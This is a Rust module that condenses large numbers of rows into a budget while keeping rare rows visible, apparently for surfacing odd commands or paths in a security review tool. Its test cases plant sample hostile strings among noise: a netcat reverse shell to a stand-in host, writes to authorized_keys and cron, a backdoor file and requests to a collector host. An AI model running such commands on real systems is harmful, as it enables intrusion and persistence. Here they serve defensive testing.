//! Fits any number of rows into a budget, and keeps the odd ones out.
//!
//! Rows are split into ever smaller groups by the look of their words, from left to right. Each
//! split shares its group's weight evenly among the parts, whatever their size, so ten thousand
//! alike weigh as much together as the one row that differs from them. The heaviest parts get a
//! row of their own; every other row is counted under the nearest one that did.

use std::collections::HashMap;
use std::hash::{DefaultHasher, Hash, Hasher};

/// A trait with more values than this among a group is noise there, such as a random name.
const MOST_PARTS: usize = 64;
/// How many parts of a noisy split, or of one by numbers alone, may be shown as examples.
const EXAMPLES: usize = 4;
/// A row this heavy may overrun the budget, by up to [`OVERRUN`] times.
const RARE: f64 = 1.0;
const OVERRUN: usize = 6;
/// The last word takes the rest of the row.
const MOST_WORDS: usize = 48;

/// A row that is shown, and those that it stands for. Each index is a place among the given rows.
pub struct Shown {
    pub index: usize,
    pub text: String,
    /// How often this very text was given.
    pub repeats: usize,
    pub similar: Vec<usize>,
}

/// What to show, in the rows' order. Every row is shown, a repeat, or similar to one that is shown.
pub fn fold(
    rows: impl IntoIterator<Item = String>,
    budget: usize,
    cost: fn(&str) -> usize,
) -> Vec<Shown> {
    let mut tree = Tree::default();
    let mut seen: HashMap<String, usize> = HashMap::new();
    for (index, text) in rows.into_iter().enumerate() {
        let node = *seen.entry(text).or_insert(tree.nodes.len());
        if node == tree.nodes.len() {
            tree.nodes.push(Node::default());
        }
        tree.nodes[node].places.push(index);
    }
    for (text, node) in seen {
        tree.nodes[node].cost = cost(&text);
        tree.nodes[node].set_text(text);
    }
    if tree.nodes.iter().map(|node| node.cost).sum::<usize>() > budget {
        tree.choose(budget);
    } else {
        tree.nodes.iter_mut().for_each(|node| node.shown = true);
    }
    let shown = |node: Node| Shown {
        index: node.places[0],
        text: node.text,
        repeats: node.places.len(),
        similar: node.similar,
    };
    let nodes = tree.nodes.into_iter();
    nodes.filter(|node| node.shown).map(shown).collect()
}

/// A distinct row.
#[derive(Default)]
struct Node {
    text: String,
    /// Where each word starts.
    starts: Vec<u32>,
    /// Where it stands among the given rows.
    places: Vec<usize>,
    cost: usize,
    weight: f64,
    /// The row that stands for the group from which this one split off.
    parent: Option<usize>,
    shown: bool,
    similar: Vec<usize>,
}

impl Node {
    fn set_text(&mut self, text: String) {
        let ends = text.match_indices([' ', '/', '.', '?', '&', '=']);
        let starts = [0].into_iter().chain(ends.map(|(at, _)| at as u32 + 1));
        self.starts = starts.take(MOST_WORDS).collect();
        self.text = text;
    }

    fn word(&self, position: usize) -> &str {
        let offset = |at| {
            self.starts
                .get(at)
                .map_or(self.text.len(), |&start| start as usize)
        };
        &self.text[offset(position)..offset(position + 1)]
    }
}

/// A way to tell words apart.
#[derive(Clone, Copy, PartialEq)]
enum Trait {
    /// The word without its digits.
    Shape,
    /// The kinds of character in it. This and the next two tell a name from random ones.
    Alphabet,
    Length,
    Start,
    Exact,
}

impl Trait {
    fn of(self, word: &str) -> u64 {
        let mut hasher = DefaultHasher::new();
        let shape = shape(word);
        match self {
            Self::Shape => shape.for_each(|byte| hasher.write_u8(byte)),
            Self::Alphabet => {
                let kind = |byte: u8| match byte {
                    b'a'..=b'f' => 1,
                    b'g'..=b'z' => 2,
                    b'A'..=b'Z' => 4,
                    b'0'..=b'9' => 8,
                    other => 16 << (other % 59),
                };
                return word.bytes().fold(0, |kinds, byte| kinds | kind(byte));
            }
            Self::Length => return word.len() as u64,
            Self::Start => shape.take(2).for_each(|byte| hasher.write_u8(byte)),
            Self::Exact => word.hash(&mut hasher),
        }
        hasher.finish()
    }
}

fn shape(word: &str) -> impl Iterator<Item = u8> {
    word.bytes().filter(|byte| !byte.is_ascii_digit())
}

#[derive(Default)]
struct Tree {
    nodes: Vec<Node>,
}

impl Tree {
    fn choose(&mut self, budget: usize) {
        // Numbers come last: they differ most often and matter least.
        let positions = 0..self
            .nodes
            .iter()
            .map(|node| node.starts.len())
            .max()
            .unwrap_or(0);
        let looks = [Trait::Shape, Trait::Alphabet, Trait::Length, Trait::Start];
        let steps: Vec<(usize, Trait)> = (positions.clone())
            .flat_map(|position| looks.map(|look| (position, look)))
            .chain(positions.map(|position| (position, Trait::Exact)))
            .collect();
        let first = self.split((0..self.nodes.len()).collect(), &steps, f64::INFINITY);
        self.nodes[first].weight = f64::INFINITY;

        let mut order: Vec<usize> = (0..self.nodes.len()).collect();
        order.sort_by(|&a, &b| self.nodes[b].weight.total_cmp(&self.nodes[a].weight));
        let mut spent = 0;
        for index in order {
            let node = &mut self.nodes[index];
            let limit = if node.weight >= RARE {
                budget * OVERRUN
            } else {
                budget
            };
            node.shown = index == first || node.weight > 0.0 && spent + node.cost <= limit;
            spent += if node.shown { node.cost } else { 0 };
        }
        for index in 0..self.nodes.len() {
            let mut nearest = index;
            while !self.nodes[nearest].shown {
                nearest = self.nodes[nearest].parent.unwrap_or(first);
            }
            if nearest != index {
                let places = std::mem::take(&mut self.nodes[index].places);
                self.nodes[nearest].similar.extend(places);
            }
        }
    }

    /// Weighs the rows of a group, and returns the one that stands for it.
    fn split(&mut self, group: Vec<usize>, steps: &[(usize, Trait)], weight: f64) -> usize {
        let found = (steps.iter().enumerate())
            .take_while(|_| group.len() > 1)
            .find_map(|(step, &(position, by))| {
                Some((step, by, self.parts(&group, position, by)?))
            });
        let Some((step, by, mut parts)) = found else {
            // Nothing but noise tells these apart.
            for (rank, &index) in group.iter().enumerate().skip(1) {
                self.nodes[index].parent = Some(group[0]);
                self.nodes[index].weight = if rank < EXAMPLES {
                    weight.min(1.0) / group.len() as f64
                } else {
                    0.0
                };
            }
            return group[0];
        };
        parts.sort_by_key(|part| std::cmp::Reverse(part.len()));
        let (count, largest) = (parts.len() as f64, parts[0].len() as f64);
        let mut head = None;
        for (rank, part) in parts.into_iter().enumerate() {
            // A part stands out by how much smaller it is than the largest.
            let rarity = match by {
                Trait::Shape | Trait::Exact => largest / part.len() as f64,
                _ => (largest / part.len() as f64).sqrt(),
            };
            // Numbers are split last, so nothing but other numbers is lost with such a part.
            let spare = by == Trait::Exact && rarity < 2.0 && rank >= EXAMPLES;
            let share = if spare { 0.0 } else { weight.min(1.0) / count };
            let row = self.split(part, &steps[step + 1..], share * rarity);
            if let Some(head) = head {
                self.nodes[row].parent = Some(head);
                // The first split is by program, host or top folder, and each of those matters.
                let floor = if weight.is_infinite() { RARE } else { 0.0 };
                self.nodes[row].weight = (share * rarity).max(floor);
            }
            head.get_or_insert(row);
        }
        head.expect("a split has parts")
    }

    /// Splits a group by one trait of one word, unless all agree in it or it is noise.
    fn parts(&self, group: &[usize], position: usize, by: Trait) -> Option<Vec<Vec<usize>>> {
        let word = |index: usize| self.nodes[index].word(position);
        let first = word(group[0]);
        let agrees = |word| word == first || by != Trait::Exact && shape(word).eq(shape(first));
        if group.iter().all(|&index| agrees(word(index))) {
            return None;
        }
        let mut parts: Vec<Vec<usize>> = Vec::new();
        let mut values: HashMap<u64, usize> = HashMap::new();
        for &index in group {
            let part = *values.entry(by.of(word(index))).or_insert(parts.len());
            if part == MOST_PARTS {
                return None;
            } else if part == parts.len() {
                parts.push(Vec::new());
            }
            parts[part].push(index);
        }
        (parts.len() > 1).then_some(parts)
    }
}

#[cfg(test)]
mod tests {
    use proptest::prelude::*;
    use proptest::test_runner::RngSeed;

    use super::*;
    use crate::source::script::sha256_hex;

    fn hex(n: usize) -> String {
        sha256_hex(&n.to_le_bytes())[..10].to_owned()
    }

    fn letters(n: usize) -> String {
        let hash = sha256_hex(&n.to_le_bytes());
        let pairs = hash.as_bytes().chunks(3).take(8);
        let letter = |bytes: &[u8]| bytes.iter().fold(0, |sum, &b| sum * 31 + u32::from(b)) % 26;
        pairs
            .map(|bytes| char::from(b'a' + letter(bytes) as u8))
            .collect()
    }

    #[test]
    fn no_noise_pushes_out_the_rare_row_wherever_it_falls() {
        type Noise = fn(usize) -> String;
        let cases: [(Noise, &str); 13] = [
            (|_| "true".to_owned(), "true --evil"),
            (|n| format!("~/.cache/app/f{n}"), "~/.cache/app/run.sh"),
            (
                |n| format!("~/.cache/d{n}/f{n}"),
                "~/.cache/d77/authorized_keys",
            ),
            (|n| format!("~/{}", hex(n)), "~/.zshenv"),
            (
                |n| format!("~/{}/{}", letters(n), letters(n + 1)),
                "~/bin/sudo",
            ),
            (
                |n| format!("/opt/{}/{}/x", n % 50, hex(n)),
                "/etc/cron.d/job",
            ),
            (
                |n| format!("touch /tmp/{}", letters(n)),
                "touch /tmp/backdoor.sh",
            ),
            (
                |n| format!("p{} --n {n}", letters(n % 40)),
                "nc -e /bin/sh h.example 1",
            ),
            (|n| format!("{} x", letters(n)), "crontab -"),
            (
                |n| format!("GET https://h{n}.example/"),
                "GET https://collector.example/",
            ),
            (
                |n| format!("GET https://{}.example/", hex(n)),
                "GET https://collector.example/",
            ),
            (
                |n| format!("GET https://cdn.example/{n}"),
                "POST https://cdn.example/5",
            ),
            (
                |n| format!("tcp 192.0.2.{} port {n}", n % 250),
                "tcp 203.0.113.9 port 44",
            ),
        ];
        for (noise, rare) in cases {
            for place in [0, 1234, 3000] {
                let mut rows: Vec<String> = (0..3000).map(noise).collect();
                rows.insert(place, rare.to_owned());
                let shown = fold(rows, 400, |text| text.len() + 8);
                let texts: Vec<&str> = shown.iter().map(|row| &*row.text).collect();
                let stands_alone = |row: &Shown| row.index == place && row.similar.is_empty();
                assert!(shown.iter().any(stands_alone), "{rare}: {texts:#?}");
                assert!(texts.concat().len() <= 400 * OVERRUN, "{texts:#?}");
            }
        }
    }

    proptest! {
        #![proptest_config(ProptestConfig {
            rng_seed: RngSeed::Fixed(1),
            failure_persistence: None,
            ..ProptestConfig::default()
        })]

        #[test]
        fn every_row_is_shown_or_counted_once(
            rows in prop::collection::vec("[ab1.-]{0,3}(/[ab1]{1,2}){0,3}", 0..200),
            budget in 1..30_usize,
        ) {
            let shown = fold(rows.clone(), budget, |_| 1);
            prop_assert!(shown.len() <= budget * OVERRUN + 1);
            let mut counted: Vec<&String> = Vec::new();
            for row in &shown {
                prop_assert_eq!(&row.text, &rows[row.index]);
                counted.extend(std::iter::repeat_n(&row.text, row.repeats));
                counted.extend(row.similar.iter().map(|&index| &rows[index]));
            }
            let mut given: Vec<&String> = rows.iter().collect();
            given.sort();
            counted.sort();
            prop_assert_eq!(counted, given);
        }
    }
}
